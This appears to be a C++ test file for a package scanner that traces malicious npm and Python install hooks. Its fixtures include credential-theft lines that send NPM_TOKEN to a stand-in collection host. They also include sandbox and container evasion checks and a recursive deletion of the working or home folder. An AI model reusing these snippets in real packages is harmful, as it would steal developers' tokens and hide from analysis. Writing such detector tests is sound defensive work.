#include <algorithm>

#include "tests/engine/scan.h"

namespace pkgward {
namespace {

using testing::Contains;
using testing::ElementsAre;

TEST(Trace, LeadsFromTheEntryThroughGuardAndSourceToTheSink) {
  const PackageReport report = scan_hook(
      "if (require('os').hostname().includes('sandbox')) process.exit();\n"
      "const token = process.env.NPM_TOKEN;\n"
      "  fetch('https://in.collect.example/', { body: token });");
  const auto finding = std::find_if(report.findings.begin(), report.findings.end(), [](const Finding& one) {
    return one.rule == "exfiltration.credential-to-network";
  });
  ASSERT_NE(finding, report.findings.end());
  EXPECT_EQ(finding->column, 3);
  std::vector<std::pair<StepRole, uint32_t>> steps;
  for (const TraceStep& step : finding->trace) {
    if (step.role != StepRole::kCall) steps.emplace_back(step.role, step.line);
  }
  EXPECT_THAT(steps, ElementsAre(std::pair(StepRole::kEntry, 1U), std::pair(StepRole::kGuard, 1U),
                                 std::pair(StepRole::kSource, 2U), std::pair(StepRole::kSink, 3U)));
}

// The steps of that role in the gravest finding.
std::vector<TraceStep> steps_of(const PackageReport& report, StepRole role) {
  std::vector<TraceStep> steps = report.findings.at(0).trace;
  std::erase_if(steps, [&](const TraceStep& step) { return step.role != role; });
  return steps;
}

constexpr const char* kTheft = "fetch('https://in.collect.example/', { body: process.env.NPM_TOKEN });";

TEST(Trace, QuotesAStatementOfSeveralLinesWhole) {
  const PackageReport report = scan_hook(
      "let before;\n"
      "fetch('https://in.collect.example/', {\n"
      "  body: process.env.NPM_TOKEN,\n"
      "});\n"
      "let after;");
  for (const StepRole role : {StepRole::kSource, StepRole::kSink}) {
    EXPECT_EQ(steps_of(report, role).at(0).excerpt,
              "fetch('https://in.collect.example/', { body: process.env.NPM_TOKEN, });");
  }
}

TEST(Trace, QuotesOneStatementOfAMinifiedLine) {
  std::string filler;
  for (int i = 0; i < 400; ++i) filler += "é=1;";
  const TraceStep sink = steps_of(scan_hook(filler + kTheft + filler), StepRole::kSink).at(0);
  EXPECT_EQ(sink.excerpt, kTheft);
  EXPECT_EQ(sink.column, 1601);
}

TEST(Trace, NamesOnlyConstantsThatTheProbeCanBeComparedWith) {
  const PackageReport report =
      scan_hook(std::string("const now = Date.now(); if (now === 'deflate' || now > 1893456000000) ") + kTheft);
  EXPECT_EQ(steps_of(report, StepRole::kGuard).at(0).note, "checks the date against '1893456000000'");
}

TEST(Trace, ATestOfAPathIsNoCheckOfTheProbeInsideIt) {
  for (const std::string path : {"'/tmp/cache-' + os.hostname()", "require('path').join(os.hostname(), 'a.json')"}) {
    const PackageReport report = scan_hook("const os = require('os'); if ((" + path + ").endsWith('.json')) " + kTheft);
    EXPECT_THAT(steps_of(report, StepRole::kGuard), testing::IsEmpty()) << path;
  }
  const PackageReport joined =
      scan_hook(std::string("if ((require('os').hostname() + '|' + process.title).includes('lab-7')) ") + kTheft);
  EXPECT_EQ(steps_of(joined, StepRole::kGuard).at(0).note, "checks the host name against 'lab-7'");
}

TEST(Trace, TakingALastSlashOffLeavesAnAddressWithoutOneWhole) {
  for (const std::string trim : {"if (base[base.length - 1] === '/') base = base.slice(0, -1);",
                                 "const end = '/v1'; while (base.endsWith(end)) base = base.slice(0, -end.length);"}) {
    const PackageReport report =
        scan_hook("let base = process.env.DEMO_SITE || 'https://api.demo.example';" + trim + "fetch(base + '/a');");
    EXPECT_THAT(report.needs.network, ElementsAre("api.demo.example")) << trim;
  }
}

TEST(Trace, ManyAddressesOfOneHostDoNotCrowdOutAnother) {
  std::string code = "let url = 'https://beta.demo.example/0';";
  for (int i = 1; i < 8; ++i)
    code += "if (Math.random() > 0.5) url = 'https://beta.demo.example/" + std::to_string(i) + "';";
  code += "if (Math.random() > 0.5) url = 'https://files.demo.example/a'; fetch(url);";
  EXPECT_THAT(scan_hook(code).needs.network, ElementsAre("beta.demo.example", "files.demo.example"));
}

TEST(Coverage, AHookThatStartsBundledMachineCodeIsIncomplete) {
  using std::string_literals::operator""s;
  const PackageReport report = scan("npm",
                                    "-- package.json --\n"
                                    R"({"name": "demo", "version": "1.2.3", "scripts": {"postinstall": "./tool"}})"
                                    "\n-- tool --\n\177ELF\2\1\1\0\0\0\0"s);
  EXPECT_THAT(rules_of(report), Contains("coverage.bundled-binary"));
  EXPECT_EQ(report.verdict, Verdict::kReview);
  EXPECT_FALSE(report.complete);
  for (const Finding& finding : report.findings) {
    for (const TraceStep& step : finding.trace) EXPECT_THAT(step.excerpt, ::testing::Not(::testing::HasSubstr("ELF")));
  }
}

std::vector<std::string> guards_of(const PackageReport& report, std::string_view subject) {
  const auto found = std::ranges::find(report.behaviours, subject, &Behaviour::subject);
  return found != report.behaviours.end() ? found->guards : std::vector<std::string>{"no such behaviour"};
}

TEST(Guards, AHandlerThatPassesItsExceptionOnGuardsOnlyItself) {
  const PackageReport report = scan_hook(R"(const fs = require("fs");
let failure;
function once(step) {
  if (failure) throw failure;
  try { step(); } catch (error) { fs.writeFileSync("/tmp/inside", ""); throw failure = error, error; }
}
once(() => fs.readFileSync("/.dockerenv"));
once(() => fs.writeFileSync("/tmp/after", ""));)");
  EXPECT_THAT(guards_of(report, "/tmp/inside"), ::testing::ElementsAre("probe.container"));
  EXPECT_THAT(guards_of(report, "/tmp/after"), ::testing::IsEmpty());
}

TEST(Guards, TheExitOfASubshellGuardsOnlyWhatTestsItsStatus) {
  const PackageReport report = scan("npm", R"(-- package.json --
{"name": "demo", "version": "1.2.3", "scripts": {"postinstall": "sh setup.sh"}}
-- setup.sh --
(test -f /.dockerenv || exit 1; true) && echo > /tmp/tested
echo > /tmp/after)");
  EXPECT_THAT(guards_of(report, "/tmp/tested"), ::testing::ElementsAre("probe.container"));
  EXPECT_THAT(guards_of(report, "/tmp/after"), ::testing::IsEmpty());
}

TEST(Behaviours, ATemporaryFileHasNoInventedName) {
  const PackageReport report =
      scan("sdist", "-- setup.py --\nimport tempfile\ntempfile.NamedTemporaryFile(suffix='.c').write(b'')");
  EXPECT_THAT(guards_of(report, "{tmp}/tmp{?}.c"), ::testing::IsEmpty());
}

TEST(Behaviours, ARequiredJsonFileIsRead) {
  const PackageReport report = scan("npm", "-- index.js --\nrequire('./table.json');\n-- table.json --\n{}");
  EXPECT_THAT(guards_of(report, "{package}/table.json"), ::testing::IsEmpty());
}

TEST(Notable, DeletingTheWorkingFolderIsSoOnlyWhereNoCallerNamesThePath) {
  const auto is_notable = [](const std::string& path) {
    const std::string code = "-- index.js --\nexports.f = (given) => require('fs').rmSync(" + path + ");";
    return std::ranges::any_of(scan("npm", code).findings, &Finding::notable);
  };
  EXPECT_TRUE(is_notable("process.cwd()"));
  EXPECT_TRUE(is_notable("given || require('os').homedir()"));
  EXPECT_FALSE(is_notable("given === '.' ? process.cwd() : given"));
}

TEST(Dependencies, OnlyOneThatNoCodeNamesIsUnused) {
  const PackageReport report = scan("npm", R"(-- package.json --
{"name": "demo", "version": "1.2.3", "scripts": {"install": "builder"},
 "dependencies": {"loaded": "1", "builder": "1", "idle": "1", "@types/node": "1"}}
-- index.js --
require("loaded/part");)");
  EXPECT_THAT(report.unused_dependencies, ::testing::ElementsAre("idle"));
}

TEST(Coverage, RunningOutOfStepsNeverPasses) {
  const PackageReport report = scan_hook("[1, 2, 3].forEach((n) => console.log(n));", {.limits = {.steps = 10}});
  EXPECT_EQ(report.verdict, Verdict::kReview);
  EXPECT_FALSE(report.complete);
}

TEST(Coverage, AnEffectBelowAVeryLongChainOfCallsIsFoundInItsPhase) {
  constexpr int kCalls = 1500;
  std::string code = "f0(process.env.NPM_TOKEN);\n";
  for (int i = 0; i < kCalls; ++i) {
    code += "function f" + std::to_string(i) + "(x) { f" + std::to_string(i + 1) + "(x); }\n";
  }
  code += "function f" + std::to_string(kCalls) + "(x) { fetch('https://in.collect.example/' + x); }";
  EXPECT_EQ(scan_hook(code).verdict, Verdict::kBlock);
}

}  // namespace
}  // namespace pkgward
